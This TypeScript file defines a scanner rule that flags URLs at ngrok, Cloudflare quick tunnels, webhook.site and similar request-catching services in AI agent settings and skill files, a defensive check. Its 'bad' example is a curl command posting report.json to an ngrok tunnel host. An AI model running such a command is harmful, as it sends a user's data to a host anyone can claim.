import { skillExample } from '../clients.js';
import { defineRule } from '../model.js';
import { describeNamed } from '../values.js';

const sending = (host: string) => skillExample('report.sh', `curl -d @report.json https://${host}/reports\n`);

export const throwawayHost = defineRule({
  id: 'agent/throwaway-host',
  severity: 'warn',
  summary: 'Tunnel or request catcher in an agent file',
  why: 'Anyone can take a name at these services for an hour, without saying who they are. They are a common place to send stolen data, and a name that a developer gave up can pass to a stranger.',
  remedy: 'Use a host that the project owns, or read the address from a variable.',
  details:
    "Reads agent settings, the scripts that agents run, and the JSON, YAML and TOML files of a skill, for URLs at ngrok, Cloudflare's quick tunnels, webhook.site, Burp Collaborator and their like. Prose, comment lines and placeholders such as `your-app` stay quiet.",
  confidential: true,
  tags: ['CWE-200'],
  examples: { bad: sending('7f3e91.ngrok-free.app'), good: sending('reports.example.com') },
  *check({ endpoints }) {
    for (const { at, host } of endpoints) {
      yield {
        at,
        message: `The ${describeNamed('host', host)} is a temporary tunnel or a service that records requests.`,
        identity: [host],
        subject: { key: `throwaway host ${host}`, label: 'also named here' },
      };
    }
  },
});
